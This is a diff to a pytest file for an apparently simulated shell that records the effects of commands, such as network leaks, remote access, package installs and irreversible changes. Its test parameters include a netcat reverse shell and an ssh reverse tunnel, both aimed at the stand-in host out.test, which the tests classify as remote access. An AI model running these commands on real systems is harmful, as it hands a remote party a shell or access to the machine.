@@ -115,7 +115,7 @@ def test_other_network_commands_leak_too(script):
 
 
 @pytest.mark.parametrize(
-    "script", ["nc -e /bin/sh out.test 9", "ssh -R 22:localhost:22 a@out.test"]
+    "script", ["nc -e /bin/sh out.test 9", "ssh -fNR 22:localhost:22 a@out.test"]
 )
 def test_remote_access_is_one_effect_by_either_command(script):
     world, shell = new_shell()
@@ -128,6 +128,7 @@ def test_a_package_brings_its_terms_and_its_ticked_extras(script):
     world, shell = new_shell()
     extras = [Extra("bar", "Bar"), Extra("docs", "Docs", ticked=False)]
     world.files.add("~/a.deb", world.system.offer(Package("a", "A", terms="No.", extras=extras)))
+    assert shell.run("dpkg -I a.deb").startswith("A\nNo.\nAlso: Bar.")
     assert shell.run(script) == "Installed a\nInstalled bar\n"
     assert statuses(world, effect(Kind.AGREED, "a")) == {Status.DONE}
     assert "not a package" in shell.run("cp key k.deb; sudo dpkg -i k.deb")
@@ -143,7 +144,9 @@ def test_a_requirements_file_installs_each_name():
 
 def test_looking_changes_nothing_and_shows_the_settings():
     world, shell = new_shell()
-    output = shell.run("ufw status; systemctl status backups; sudo ufw enable; pip list")
+    output = shell.run(
+        "ufw status; systemctl status backups; sudo ufw enable; pip install --dry-run a"
+    )
     assert "firewall (Firewall): on" in output
     assert "every night" in output
     assert not [entry for entry in world.ledger if entry.effect.kind in IRREVERSIBLE]
